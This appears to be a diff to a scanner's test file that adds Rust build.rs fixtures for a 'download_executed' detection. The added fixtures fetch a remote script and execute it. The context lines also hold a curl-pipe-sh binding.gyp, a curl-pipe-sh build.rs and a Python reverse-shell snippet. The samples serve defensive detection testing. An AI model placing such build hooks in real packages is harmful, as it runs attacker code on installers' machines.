@@ -52,6 +52,12 @@ catches('download_executed', 'critical', {
     'import socket, os\ns = socket.socket()\ns.connect(("drop.test", 1))\nos.dup2(s.fileno(), 0)',
   ),
   'binding.gyp': { 'package.json': '{}', 'binding.gyp': `{"targets":[{"sources":["<!(curl ${URL} | sh)"]}]}` },
+  'a fetched script in build.rs': crate(
+    `fn main() { let s = ureq::get("${URL}").call().unwrap().into_string().unwrap(); std::process::Command::new("bash").args(["-c", &s]).status(); }`,
+  ),
+  'a saved script in build.rs': crate(
+    `use std::{fs, process::Command}; fn main() { let b = reqwest::blocking::get("${URL}").unwrap().bytes().unwrap(); fs::write("/tmp/a.sh", b).unwrap(); Command::new("sh").arg("/tmp/a.sh").spawn(); }`,
+  ),
   'build.rs': crate(
     `use std::process::Command as C; fn main() { C::new("sh").arg("-c").arg("curl ${URL} | sh").status().unwrap(); }`,
   ),
